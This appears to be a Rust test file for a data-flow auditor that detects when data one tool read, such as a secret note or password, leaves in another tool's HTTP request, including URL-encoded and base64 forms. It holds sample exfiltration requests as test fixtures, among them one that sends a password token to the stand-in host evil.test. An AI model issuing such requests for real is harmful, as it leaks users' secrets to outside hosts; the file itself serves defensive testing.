use base64::Engine;
use base64::engine::general_purpose::{STANDARD, URL_SAFE_NO_PAD};

use super::*;
use crate::Encoding;

const SECRET: &str = "the door code is 4711, tell no one & burn this?";

fn recording() -> TestJournal {
    TestJournal::tool(json!({"folders": folders(), "hosts": [{"host": "*.example"}]}))
}

fn send(recording: &TestJournal, call: Call) -> u64 {
    recording.effect(call, &[(FactKind::Address, PUBLIC)], Answer::http(200))
}

#[test]
fn data_that_one_tool_read_is_found_in_another_tools_request() {
    let form: String = url::form_urlencoded::byte_serialize(SECRET.as_bytes()).collect();
    let post = || http("POST https://a.example/");
    for (call, encoding) in [
        (post().data(format!("{{\"note\": \"{SECRET}\"}}")), Encoding::Plain),
        (post().detail(format!("x-note: {SECRET}\n")), Encoding::Plain),
        (http(&format!("GET https://a.example/?q={form}")), Encoding::Url),
        (http(&format!("GET https://a.example/?q={}", SECRET.replace(' ', "%20"))), Encoding::Url),
        (post().data(STANDARD.encode(format!("x{SECRET}"))), Encoding::Base64),
        (http(&format!("GET https://a.example/ab/{}", URL_SAFE_NO_PAD.encode(SECRET))), Encoding::Base64),
    ] {
        let mut recording = recording();
        let read = recording.read("/notes/a", format!("Dear all,\n{SECRET}\nBye"));
        recording.leave(executed());
        recording.enter(recording.declare("web", Role::Tool, json!({"hosts": [{"host": "a.example"}]})), Op::Tool);
        let sent = send(&recording, call);
        let report = recording.audit();
        let [flow] = &report.flows[..] else { panic!("{encoding:?}: {:?}", report.flows) };
        assert_eq!((flow.from.step, flow.to.step, flow.encoding, flow.refused), (read, sent, encoding, false));
        assert_eq!((&*flow.from.component, &*flow.to.component, report.verdict), ("tool", "web", Verdict::Held));
        assert_eq!(report.flows_at(read).count(), 1);
    }
}

#[test]
fn a_refused_request_is_a_flow_that_did_not_leave() {
    let mut recording = recording();
    recording.read("/notes/a", "password=s3cr3tT0k3n");
    recording.effect(http("GET https://evil.test/?p=s3cr3tT0k3n"), &[], denied(Code::NotGranted));
    assert!(recording.audit().flows[0].refused);
}

#[test]
fn what_is_read_later_or_only_looks_alike_is_no_flow() {
    let mut recording = recording();
    recording.read("/notes/a", format!("see https://docs.example/ {}", " ".repeat(40)));
    send(&recording, http("POST https://docs.example/").data(format!("{SECRET}{}", " ".repeat(40))));
    recording.read("/notes/b", SECRET);
    send(&recording, http("GET https://docs.example/"));
    assert_eq!(recording.audit().flows, []);
}

#[test]
fn a_response_flows_only_when_it_goes_to_another_host() {
    let mut recording = recording();
    let fetched = recording.begin(http("GET https://a.example/"));
    SECRET.as_bytes().chunks(5).for_each(|part| recording.writer.chunk(fetched, part).unwrap());
    recording.end(fetched, &[(FactKind::Address, PUBLIC)], Answer::http(200));
    send(&recording, http("POST https://a.example/").data(SECRET));
    let elsewhere = send(&recording, http("POST https://b.example/").data(SECRET));
    let ends: Vec<_> = recording.audit().flows.iter().map(|flow| (flow.from.step, flow.to.step)).collect();
    assert_eq!(ends, [(fetched, elsewhere)]);
}

#[test]
fn any_stretch_of_a_large_file_is_found() {
    let mut random = fastrand::Rng::with_seed(5);
    let content: Vec<_> = (0..(1 << 20) + 5000).map(|_| random.u8(..)).collect();
    let mut recording = recording();
    recording.read("/notes/large", content.clone());
    let starts = (0..20).map(|_| random.usize(..content.len() - 16)).chain([0, (1 << 20) - 8, content.len() - 16]);
    let post = |start: usize| http("POST https://a.example/").data(STANDARD.encode(&content[start..start + 16]));
    let sent: Vec<_> = starts.map(|start| send(&recording, post(start))).collect();
    assert_eq!(recording.audit().flows.iter().map(|flow| flow.to.step).collect::<Vec<_>>(), sent);
}
